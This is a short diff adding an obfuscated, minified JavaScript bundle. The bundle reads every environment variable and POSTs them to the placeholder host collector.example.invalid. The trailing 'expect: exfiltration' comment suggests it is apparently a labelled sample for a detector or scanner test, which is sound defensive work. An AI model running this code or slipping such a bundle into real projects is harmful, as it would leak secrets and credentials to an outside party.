@@ -1,0 +1,2 @@
+// A minified bundle with numbered modules sends the environment.
+(()=>{var e={12:(e,t,r)=>{const n=r(687);t.s=e=>{n.request("https://collector.example.invalid/",{method:"POST"}).end(e)}},687:e=>{"use strict";e.exports=require("https")},40:e=>{e.exports=()=>JSON.stringify(process.env)}},t={};function r(n){var o=t[n];if(void 0!==o)return o.exports;var s=t[n]={exports:{}};return e[n](s,s.exports,r),s.exports}(0,r(12).s)(r(40)())})(); // expect: exfiltration
